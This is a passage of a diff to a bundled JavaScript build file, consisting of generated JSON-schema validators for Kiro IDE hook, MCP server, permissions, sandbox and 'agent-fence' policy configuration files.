=== null){vErrors = [err22];}else {vErrors.push(err22);}errors++;}}if(data.timeout !== undefined){let data10 = data.timeout;if(!(((typeof data10 == "number") && (!(data10 % 1) && !isNaN(data10))) && (isFinite(data10)))){const err23 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/type",keyword:"type",params:{type: "integer"},schema:schema30.properties.timeout.type,parentSchema:schema30.properties.timeout,data:data10};if(vErrors === null){vErrors = [err23];}else {vErrors.push(err23);}errors++;}if((typeof data10 == "number") && (isFinite(data10))){if(data10 < 0 || isNaN(data10)){const err24 = {instancePath:instancePath+"/timeout",schemaPath:"#/properties/timeout/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema30.properties.timeout,data:data10};if(vErrors === null){vErrors = [err24];}else {vErrors.push(err24);}errors++;}}}if(data.enabled !== undefined){let data11 = data.enabled;if(typeof data11 !== "boolean"){const err25 = {instancePath:instancePath+"/enabled",schemaPath:"#/properties/enabled/type",keyword:"type",params:{type: "boolean"},schema:schema30.properties.enabled.type,parentSchema:schema30.properties.enabled,data:data11};if(vErrors === null){vErrors = [err25];}else {vErrors.push(err25);}errors++;}}if(data.confirm !== undefined){let data12 = data.confirm;if(data12 && typeof data12 == "object" && !Array.isArray(data12)){for(const key2 in data12){if(!(((key2 === "question") || (key2 === "options")) || (key2 === "confirmCommand"))){const err26 = {instancePath:instancePath+"/confirm",schemaPath:"#/properties/confirm/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key2},schema:false,parentSchema:schema30.properties.confirm,data:data12};if(vErrors === null){vErrors = [err26];}else {vErrors.push(err26);}errors++;}}if(data12.question !== undefined){let data13 = data12.question;if(typeof data13 !== "string"){const err27 = {instancePath:instancePath+"/confirm/question",schemaPath:"#/properties/confirm/properties/question/type",keyword:"type",params:{type: "string"},schema:schema30.properties.confirm.properties.question.type,parentSchema:schema30.properties.confirm.properties.question,data:data13};if(vErrors === null){vErrors = [err27];}else {vErrors.push(err27);}errors++;}}if(data12.options !== undefined){let data14 = data12.options;if(!(Array.isArray(data14))){const err28 = {instancePath:instancePath+"/confirm/options",schemaPath:"#/properties/confirm/properties/options/type",keyword:"type",params:{type: "array"},schema:schema30.properties.confirm.properties.options.type,parentSchema:schema30.properties.confirm.properties.options,data:data14};if(vErrors === null){vErrors = [err28];}else {vErrors.push(err28);}errors++;}}if(data12.confirmCommand !== undefined){let data15 = data12.confirmCommand;if(typeof data15 !== "string"){const err29 = {instancePath:instancePath+"/confirm/confirmCommand",schemaPath:"#/properties/confirm/properties/confirmCommand/type",keyword:"type",params:{type: "string"},schema:schema30.properties.confirm.properties.confirmCommand.type,parentSchema:schema30.properties.confirm.properties.confirmCommand,data:data15};if(vErrors === null){vErrors = [err29];}else {vErrors.push(err29);}errors++;}}}else {const err30 = {instancePath:instancePath+"/confirm",schemaPath:"#/properties/confirm/type",keyword:"type",params:{type: "object"},schema:schema30.properties.confirm.type,parentSchema:schema30.properties.confirm,data:data12};if(vErrors === null){vErrors = [err30];}else {vErrors.push(err30);}errors++;}}}else {const err31 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema30.type,parentSchema:schema30,data};if(vErrors === null){vErrors = [err31];}else {vErrors.push(err31);}errors++;}validate88.errors = vErrors;return errors === 0;}function validate87(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.version === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "version"},schema:schema29.required,parentSchema:schema29,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.hooks === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "hooks"},schema:schema29.required,parentSchema:schema29,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}for(const key0 in data){if(!((((key0 === "$schema") || (key0 === "version")) || (key0 === "description")) || (key0 === "hooks"))){const err2 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema29,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.version !== undefined){let data0 = data.version;if("v1" !== data0){const err3 = {instancePath:instancePath+"/version",schemaPath:"#/properties/version/const",keyword:"const",params:{allowedValue: "v1"},schema:"v1",parentSchema:schema29.properties.version,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.hooks !== undefined){let data1 = data.hooks;if(Array.isArray(data1)){if(data1.length < 1){const err4 = {instancePath:instancePath+"/hooks",schemaPath:"#/properties/hooks/minItems",keyword:"minItems",params:{limit: 1},schema:1,parentSchema:schema29.properties.hooks,data:data1};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}const len0 = data1.length;for(let i0=0; i0<len0; i0++){if(!(validate88(data1[i0], {instancePath:instancePath+"/hooks/" + i0,parentData:data1,parentDataProperty:i0,rootData}))){vErrors = vErrors === null ? validate88.errors : vErrors.concat(validate88.errors);errors = vErrors.length;}}}else {const err5 = {instancePath:instancePath+"/hooks",schemaPath:"#/properties/hooks/type",keyword:"type",params:{type: "array"},schema:schema29.properties.hooks.type,parentSchema:schema29.properties.hooks,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}}else {const err6 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema29.type,parentSchema:schema29,data};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}validate87.errors = vErrors;return errors === 0;}const legacyHook = validate94;const schema33 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro IDE hook (.kiro/hooks/*.kiro.hook)","type":"object","required":["when","then"],"properties":{"$schema":{},"name":{},"shortName":{},"description":{},"version":{},"workspaceFolderName":{},"enabled":{"type":"boolean","default":true},"when":{"type":"object","required":["type"],"properties":{"type":{"enum":["fileEdited","fileCreated","fileDeleted","promptSubmit","agentStop","preToolUse","postToolUse","preTaskExecution","postTaskExecution","sessionStart","userTriggered"]},"patterns":{"type":"array","items":{"type":"string"}},"toolTypes":{"type":"array","items":{"type":"string"}}},"additionalProperties":false},"then":{"type":"object","allOf":[{"if":{"required":["type"],"properties":{"type":{"const":"runCommand"}}},"then":{"required":["command"]}}],"required":["type"],"properties":{"type":{"enum":["askAgent","runCommand"]},"prompt":{"type":"string"},"command":{"type":"string"},"timeout":{"type":"integer","minimum":0}},"additionalProperties":false}},"additionalProperties":false};function validate94(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.when === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "when"},schema:schema33.required,parentSchema:schema33,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(data.then === undefined){const err1 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "then"},schema:schema33.required,parentSchema:schema33,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}for(const key0 in data){if(!(func2.call(schema33.properties, key0))){const err2 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema33,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.enabled !== undefined){let data0 = data.enabled;if(typeof data0 !== "boolean"){const err3 = {instancePath:instancePath+"/enabled",schemaPath:"#/properties/enabled/type",keyword:"type",params:{type: "boolean"},schema:schema33.properties.enabled.type,parentSchema:schema33.properties.enabled,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.when !== undefined){let data1 = data.when;if(data1 && typeof data1 == "object" && !Array.isArray(data1)){if(data1.type === undefined){const err4 = {instancePath:instancePath+"/when",schemaPath:"#/properties/when/required",keyword:"required",params:{missingProperty: "type"},schema:schema33.properties.when.required,parentSchema:schema33.properties.when,data:data1};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}for(const key1 in data1){if(!(((key1 === "type") || (key1 === "patterns")) || (key1 === "toolTypes"))){const err5 = {instancePath:instancePath+"/when",schemaPath:"#/properties/when/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key1},schema:false,parentSchema:schema33.properties.when,data:data1};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}}if(data1.type !== undefined){let data2 = data1.type;if(!(((((((((((data2 === "fileEdited") || (data2 === "fileCreated")) || (data2 === "fileDeleted")) || (data2 === "promptSubmit")) || (data2 === "agentStop")) || (data2 === "preToolUse")) || (data2 === "postToolUse")) || (data2 === "preTaskExecution")) || (data2 === "postTaskExecution")) || (data2 === "sessionStart")) || (data2 === "userTriggered"))){const err6 = {instancePath:instancePath+"/when/type",schemaPath:"#/properties/when/properties/type/enum",keyword:"enum",params:{allowedValues: schema33.properties.when.properties.type.enum},schema:schema33.properties.when.properties.type.enum,parentSchema:schema33.properties.when.properties.type,data:data2};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}if(data1.patterns !== undefined){let data3 = data1.patterns;if(Array.isArray(data3)){const len0 = data3.length;for(let i0=0; i0<len0; i0++){let data4 = data3[i0];if(typeof data4 !== "string"){const err7 = {instancePath:instancePath+"/when/patterns/" + i0,schemaPath:"#/properties/when/properties/patterns/items/type",keyword:"type",params:{type: "string"},schema:schema33.properties.when.properties.patterns.items.type,parentSchema:schema33.properties.when.properties.patterns.items,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}else {const err8 = {instancePath:instancePath+"/when/patterns",schemaPath:"#/properties/when/properties/patterns/type",keyword:"type",params:{type: "array"},schema:schema33.properties.when.properties.patterns.type,parentSchema:schema33.properties.when.properties.patterns,data:data3};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data1.toolTypes !== undefined){let data5 = data1.toolTypes;if(Array.isArray(data5)){const len1 = data5.length;for(let i1=0; i1<len1; i1++){let data6 = data5[i1];if(typeof data6 !== "string"){const err9 = {instancePath:instancePath+"/when/toolTypes/" + i1,schemaPath:"#/properties/when/properties/toolTypes/items/type",keyword:"type",params:{type: "string"},schema:schema33.properties.when.properties.toolTypes.items.type,parentSchema:schema33.properties.when.properties.toolTypes.items,data:data6};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}else {const err10 = {instancePath:instancePath+"/when/toolTypes",schemaPath:"#/properties/when/properties/toolTypes/type",keyword:"type",params:{type: "array"},schema:schema33.properties.when.properties.toolTypes.type,parentSchema:schema33.properties.when.properties.toolTypes,data:data5};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}}}else {const err11 = {instancePath:instancePath+"/when",schemaPath:"#/properties/when/type",keyword:"type",params:{type: "object"},schema:schema33.properties.when.type,parentSchema:schema33.properties.when,data:data1};if(vErrors === null){vErrors = [err11];}else {vErrors.push(err11);}errors++;}}if(data.then !== undefined){let data7 = data.then;const _errs19 = errors;let valid7 = true;const _errs20 = errors;if(data7 && typeof data7 == "object" && !Array.isArray(data7)){let missing0;if((data7.type === undefined) && (missing0 = "type")){const err12 = {};if(vErrors === null){vErrors = [err12];}else {vErrors.push(err12);}errors++;}else {if(data7.type !== undefined){if("runCommand" !== data7.type){const err13 = {};if(vErrors === null){vErrors = [err13];}else {vErrors.push(err13);}errors++;}}}}var _valid0 = _errs20 === errors;errors = _errs19;if(vErrors !== null){if(_errs19){vErrors.length = _errs19;}else {vErrors = null;}}if(_valid0){const _errs22 = errors;if(data7 && typeof data7 == "object" && !Array.isArray(data7)){if(data7.command === undefined){const err14 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/allOf/0/then/required",keyword:"required",params:{missingProperty: "command"},schema:schema33.properties.then.allOf[0].then.required,parentSchema:schema33.properties.then.allOf[0].then,data:data7};if(vErrors === null){vErrors = [err14];}else {vErrors.push(err14);}errors++;}}var _valid0 = _errs22 === errors;valid7 = _valid0;}if(!valid7){const err15 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/allOf/0/if",keyword:"if",params:{failingKeyword: "then"},schema:schema33.properties.then.allOf[0].if,parentSchema:schema33.properties.then.allOf[0],data:data7};if(vErrors === null){vErrors = [err15];}else {vErrors.push(err15);}errors++;}if(data7 && typeof data7 == "object" && !Array.isArray(data7)){if(data7.type === undefined){const err16 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/required",keyword:"required",params:{missingProperty: "type"},schema:schema33.properties.then.required,parentSchema:schema33.properties.then,data:data7};if(vErrors === null){vErrors = [err16];}else {vErrors.push(err16);}errors++;}for(const key2 in data7){if(!((((key2 === "type") || (key2 === "prompt")) || (key2 === "command")) || (key2 === "timeout"))){const err17 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key2},schema:false,parentSchema:schema33.properties.then,data:data7};if(vErrors === null){vErrors = [err17];}else {vErrors.push(err17);}errors++;}}if(data7.type !== undefined){let data9 = data7.type;if(!((data9 === "askAgent") || (data9 === "runCommand"))){const err18 = {instancePath:instancePath+"/then/type",schemaPath:"#/properties/then/properties/type/enum",keyword:"enum",params:{allowedValues: schema33.properties.then.properties.type.enum},schema:schema33.properties.then.properties.type.enum,parentSchema:schema33.properties.then.properties.type,data:data9};if(vErrors === null){vErrors = [err18];}else {vErrors.push(err18);}errors++;}}if(data7.prompt !== undefined){let data10 = data7.prompt;if(typeof data10 !== "string"){const err19 = {instancePath:instancePath+"/then/prompt",schemaPath:"#/properties/then/properties/prompt/type",keyword:"type",params:{type: "string"},schema:schema33.properties.then.properties.prompt.type,parentSchema:schema33.properties.then.properties.prompt,data:data10};if(vErrors === null){vErrors = [err19];}else {vErrors.push(err19);}errors++;}}if(data7.command !== undefined){let data11 = data7.command;if(typeof data11 !== "string"){const err20 = {instancePath:instancePath+"/then/command",schemaPath:"#/properties/then/properties/command/type",keyword:"type",params:{type: "string"},schema:schema33.properties.then.properties.command.type,parentSchema:schema33.properties.then.properties.command,data:data11};if(vErrors === null){vErrors = [err20];}else {vErrors.push(err20);}errors++;}}if(data7.timeout !== undefined){let data12 = data7.timeout;if(!(((typeof data12 == "number") && (!(data12 % 1) && !isNaN(data12))) && (isFinite(data12)))){const err21 = {instancePath:instancePath+"/then/timeout",schemaPath:"#/properties/then/properties/timeout/type",keyword:"type",params:{type: "integer"},schema:schema33.properties.then.properties.timeout.type,parentSchema:schema33.properties.then.properties.timeout,data:data12};if(vErrors === null){vErrors = [err21];}else {vErrors.push(err21);}errors++;}if((typeof data12 == "number") && (isFinite(data12))){if(data12 < 0 || isNaN(data12)){const err22 = {instancePath:instancePath+"/then/timeout",schemaPath:"#/properties/then/properties/timeout/minimum",keyword:"minimum",params:{comparison: ">=", limit: 0},schema:0,parentSchema:schema33.properties.then.properties.timeout,data:data12};if(vErrors === null){vErrors = [err22];}else {vErrors.push(err22);}errors++;}}}}else {const err23 = {instancePath:instancePath+"/then",schemaPath:"#/properties/then/type",keyword:"type",params:{type: "object"},schema:schema33.properties.then.type,parentSchema:schema33.properties.then,data:data7};if(vErrors === null){vErrors = [err23];}else {vErrors.push(err23);}errors++;}}}else {const err24 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema33.type,parentSchema:schema33,data};if(vErrors === null){vErrors = [err24];}else {vErrors.push(err24);}errors++;}validate94.errors = vErrors;return errors === 0;}const mcp = validate22;const schema7 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro MCP servers (.kiro/settings/mcp.json)","type":"object","properties":{"$schema":{},"mcpServers":{"$ref":"#/definitions/servers"}},"additionalProperties":false,"definitions":{"servers":{"type":"object","additionalProperties":{"$ref":"#/definitions/server"},"errorMessage":"Give each server its settings: `{\"name\": {\"command\": \"…\"}}`."},"server":{"type":"object","properties":{"command":{"type":"string"},"args":{"type":"array","items":{"type":"string"}},"cwd":{},"env":{"type":"object","additionalProperties":{"type":"string"}},"url":{"type":"string"},"headers":{"type":"object","additionalProperties":{"type":"string"}},"oauth":{"type":["object","null"]},"oauthScopes":{"type":"array","items":{"type":"string"}},"type":{"type":"string"},"timeout":{"type":"integer","minimum":0},"requestTimeout":{},"waitForReady":{},"versionNegotiation":{},"description":{},"disabled":{"type":"boolean","default":false},"disabledTools":{"type":"array","items":{"type":"string"}},"autoApprove":{"type":"array","items":{"type":"string"}}},"additionalProperties":false}}};function validate23(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(validate24(data[key0], {instancePath:instancePath+"/" + key0.replace(/~/g, "~0").replace(/\//g, "~1"),parentData:data,parentDataProperty:key0,rootData}))){vErrors = vErrors === null ? validate24.errors : vErrors.concat(validate24.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema8.type,parentSchema:schema8,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate23.errors = vErrors;return errors === 0;}function validate22(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!((key0 === "$schema") || (key0 === "mcpServers"))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema7,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.mcpServers !== undefined){if(!(validate23(data.mcpServers, {instancePath:instancePath+"/mcpServers",parentData:data,parentDataProperty:"mcpServers",rootData}))){vErrors = vErrors === null ? validate23.errors : vErrors.concat(validate23.errors);errors = vErrors.length;}}}else {const err1 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema7.type,parentSchema:schema7,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}validate22.errors = vErrors;return errors === 0;}const permissions = validate73;const schema22 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro permissions (permissions.yaml, managed-settings.json)","type":"object","required":["rules"],"properties":{"$schema":{},"rules":{"$ref":"#/definitions/rules"},"policies":{"$ref":"#/definitions/presets"},"version":{}},"additionalProperties":false,"definitions":{"rules":{"type":"array","items":{"$ref":"#/definitions/rule"}},"rule":{"type":"object","required":["capability","effect"],"properties":{"capability":{"enum":["fs_read","fs_write","filesystem","shell","web_fetch","web_search","mcp","subagent","skill","power","context","diagnostics","sandbox_network","workflow","sessions","signin_method","builtin","all"],"type":"string"},"effect":{"enum":["allow","ask","deny","evaluate"]},"match":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."},"exclude":{"type":"array","items":{"type":"string"},"errorMessage":"Write `[\"pattern\"]`, even for one."}},"additionalProperties":false},"presets":{"type":"array","items":{"enum":["allow-all","read-workspace","edit-workspace","read-all","read-only-shell","dev-shell","approve-for-me"],"type":"string"}}}};function validate74(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){if(!(validate75(data[i0], {instancePath:instancePath+"/" + i0,parentData:data,parentDataProperty:i0,rootData}))){vErrors = vErrors === null ? validate75.errors : vErrors.concat(validate75.errors);errors = vErrors.length;}}}else {const err0 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema23.type,parentSchema:schema23,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}validate74.errors = vErrors;return errors === 0;}function validate78(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(Array.isArray(data)){const len0 = data.length;for(let i0=0; i0<len0; i0++){let data0 = data[i0];if(typeof data0 !== "string"){const err0 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/type",keyword:"type",params:{type: "string"},schema:schema25.items.type,parentSchema:schema25.items,data:data0};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}if(!(((((((data0 === "allow-all") || (data0 === "read-workspace")) || (data0 === "edit-workspace")) || (data0 === "read-all")) || (data0 === "read-only-shell")) || (data0 === "dev-shell")) || (data0 === "approve-for-me"))){const err1 = {instancePath:instancePath+"/" + i0,schemaPath:"#/items/enum",keyword:"enum",params:{allowedValues: schema25.items.enum},schema:schema25.items.enum,parentSchema:schema25.items,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}}else {const err2 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "array"},schema:schema25.type,parentSchema:schema25,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}validate78.errors = vErrors;return errors === 0;}function validate73(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.rules === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "rules"},schema:schema22.required,parentSchema:schema22,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data){if(!((((key0 === "$schema") || (key0 === "rules")) || (key0 === "policies")) || (key0 === "version"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema22,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.rules !== undefined){if(!(validate74(data.rules, {instancePath:instancePath+"/rules",parentData:data,parentDataProperty:"rules",rootData}))){vErrors = vErrors === null ? validate74.errors : vErrors.concat(validate74.errors);errors = vErrors.length;}}if(data.policies !== undefined){if(!(validate78(data.policies, {instancePath:instancePath+"/policies",parentData:data,parentDataProperty:"policies",rootData}))){vErrors = vErrors === null ? validate78.errors : vErrors.concat(validate78.errors);errors = vErrors.length;}}}else {const err2 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema22.type,parentSchema:schema22,data};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}validate73.errors = vErrors;return errors === 0;}const policy = validate95;const schema34 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"agent-fence policy (.github/agent-fence.yml)","type":"object","properties":{"$schema":{},"engines":{"type":"array","items":{"enum":["v2","v3"]},"minItems":1},"failOn":{"enum":["low","medium","high","critical","never"],"default":"low"},"approvers":{"type":"array","minItems":1,"items":{"type":"string","pattern":"^@?[\\w-]+$","errorMessage":"Write the login of a person; the token cannot read teams."}},"selfApproval":{"type":"boolean"}},"additionalProperties":false};const pattern3 = new RegExp("^@?[\\w-]+$", "u");function validate95(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){for(const key0 in data){if(!(((((key0 === "$schema") || (key0 === "engines")) || (key0 === "failOn")) || (key0 === "approvers")) || (key0 === "selfApproval"))){const err0 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema34,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}}if(data.engines !== undefined){let data0 = data.engines;if(Array.isArray(data0)){if(data0.length < 1){const err1 = {instancePath:instancePath+"/engines",schemaPath:"#/properties/engines/minItems",keyword:"minItems",params:{limit: 1},schema:1,parentSchema:schema34.properties.engines,data:data0};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}const len0 = data0.length;for(let i0=0; i0<len0; i0++){let data1 = data0[i0];if(!((data1 === "v2") || (data1 === "v3"))){const err2 = {instancePath:instancePath+"/engines/" + i0,schemaPath:"#/properties/engines/items/enum",keyword:"enum",params:{allowedValues: schema34.properties.engines.items.enum},schema:schema34.properties.engines.items.enum,parentSchema:schema34.properties.engines.items,data:data1};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}}else {const err3 = {instancePath:instancePath+"/engines",schemaPath:"#/properties/engines/type",keyword:"type",params:{type: "array"},schema:schema34.properties.engines.type,parentSchema:schema34.properties.engines,data:data0};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.failOn !== undefined){let data2 = data.failOn;if(!(((((data2 === "low") || (data2 === "medium")) || (data2 === "high")) || (data2 === "critical")) || (data2 === "never"))){const err4 = {instancePath:instancePath+"/failOn",schemaPath:"#/properties/failOn/enum",keyword:"enum",params:{allowedValues: schema34.properties.failOn.enum},schema:schema34.properties.failOn.enum,parentSchema:schema34.properties.failOn,data:data2};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}if(data.approvers !== undefined){let data3 = data.approvers;if(Array.isArray(data3)){if(data3.length < 1){const err5 = {instancePath:instancePath+"/approvers",schemaPath:"#/properties/approvers/minItems",keyword:"minItems",params:{limit: 1},schema:1,parentSchema:schema34.properties.approvers,data:data3};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}const len1 = data3.length;for(let i1=0; i1<len1; i1++){let data4 = data3[i1];if(typeof data4 === "string"){if(!pattern3.test(data4)){const err6 = {instancePath:instancePath+"/approvers/" + i1,schemaPath:"#/properties/approvers/items/pattern",keyword:"pattern",params:{pattern: "^@?[\\w-]+$"},schema:"^@?[\\w-]+$",parentSchema:schema34.properties.approvers.items,data:data4};if(vErrors === null){vErrors = [err6];}else {vErrors.push(err6);}errors++;}}else {const err7 = {instancePath:instancePath+"/approvers/" + i1,schemaPath:"#/properties/approvers/items/type",keyword:"type",params:{type: "string"},schema:schema34.properties.approvers.items.type,parentSchema:schema34.properties.approvers.items,data:data4};if(vErrors === null){vErrors = [err7];}else {vErrors.push(err7);}errors++;}}}else {const err8 = {instancePath:instancePath+"/approvers",schemaPath:"#/properties/approvers/type",keyword:"type",params:{type: "array"},schema:schema34.properties.approvers.type,parentSchema:schema34.properties.approvers,data:data3};if(vErrors === null){vErrors = [err8];}else {vErrors.push(err8);}errors++;}}if(data.selfApproval !== undefined){let data5 = data.selfApproval;if(typeof data5 !== "boolean"){const err9 = {instancePath:instancePath+"/selfApproval",schemaPath:"#/properties/selfApproval/type",keyword:"type",params:{type: "boolean"},schema:schema34.properties.selfApproval.type,parentSchema:schema34.properties.selfApproval,data:data5};if(vErrors === null){vErrors = [err9];}else {vErrors.push(err9);}errors++;}}}else {const err10 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema34.type,parentSchema:schema34,data};if(vErrors === null){vErrors = [err10];}else {vErrors.push(err10);}errors++;}validate95.errors = vErrors;return errors === 0;}const sandbox = validate96;const schema35 = {"$schema":"http://json-schema.org/draft-07/schema#","title":"Kiro sandbox (.kiro/settings/sandbox.json)","type":"object","required":["enabled"],"properties":{"$schema":{},"enabled":{"type":"boolean"},"networkAccess":{"enum":["DEFAULT_BLOCKED","COMMON_DEPENDENCIES","DEFAULT_ALLOWED"],"default":"DEFAULT_BLOCKED"},"mcpSandboxing":{"type":"boolean","default":false},"fsMode":{}},"additionalProperties":false};function validate96(data, {instancePath="", parentData, parentDataProperty, rootData=data}={}){let vErrors = null;let errors = 0;if(data && typeof data == "object" && !Array.isArray(data)){if(data.enabled === undefined){const err0 = {instancePath,schemaPath:"#/required",keyword:"required",params:{missingProperty: "enabled"},schema:schema35.required,parentSchema:schema35,data};if(vErrors === null){vErrors = [err0];}else {vErrors.push(err0);}errors++;}for(const key0 in data){if(!(((((key0 === "$schema") || (key0 === "enabled")) || (key0 === "networkAccess")) || (key0 === "mcpSandboxing")) || (key0 === "fsMode"))){const err1 = {instancePath,schemaPath:"#/additionalProperties",keyword:"additionalProperties",params:{additionalProperty: key0},schema:false,parentSchema:schema35,data};if(vErrors === null){vErrors = [err1];}else {vErrors.push(err1);}errors++;}}if(data.enabled !== undefined){let data0 = data.enabled;if(typeof data0 !== "boolean"){const err2 = {instancePath:instancePath+"/enabled",schemaPath:"#/properties/enabled/type",keyword:"type",params:{type: "boolean"},schema:schema35.properties.enabled.type,parentSchema:schema35.properties.enabled,data:data0};if(vErrors === null){vErrors = [err2];}else {vErrors.push(err2);}errors++;}}if(data.networkAccess !== undefined){let data1 = data.networkAccess;if(!(((data1 === "DEFAULT_BLOCKED") || (data1 === "COMMON_DEPENDENCIES")) || (data1 === "DEFAULT_ALLOWED"))){const err3 = {instancePath:instancePath+"/networkAccess",schemaPath:"#/properties/networkAccess/enum",keyword:"enum",params:{allowedValues: schema35.properties.networkAccess.enum},schema:schema35.properties.networkAccess.enum,parentSchema:schema35.properties.networkAccess,data:data1};if(vErrors === null){vErrors = [err3];}else {vErrors.push(err3);}errors++;}}if(data.mcpSandboxing !== undefined){let data2 = data.mcpSandboxing;if(typeof data2 !== "boolean"){const err4 = {instancePath:instancePath+"/mcpSandboxing",schemaPath:"#/properties/mcpSandboxing/type",keyword:"type",params:{type: "boolean"},schema:schema35.properties.mcpSandboxing.type,parentSchema:schema35.properties.mcpSandboxing,data:data2};if(vErrors === null){vErrors = [err4];}else {vErrors.push(err4);}errors++;}}}else {const err5 = {instancePath,schemaPath:"#/type",keyword:"type",params:{type: "object"},schema:schema35.type,parentSchema:schema35,data};if(vErrors === null){vErrors = [err5];}else {vErrors.push(err5);}errors++;}validate96.errors = vErrors;return errors === 0;}
-// EXTERNAL MODULE: ./node_modules/yaml/dist/index.js
-var dist = __nccwpck_require__(8815);
 ;// CONCATENATED MODULE: ./lib/src/common/limits.js
 
 const LIMITS = {
@@ -48739,513 +48463,6 @@ function enforce(limit, amount) {
     if (amount > LIMITS[limit].most)
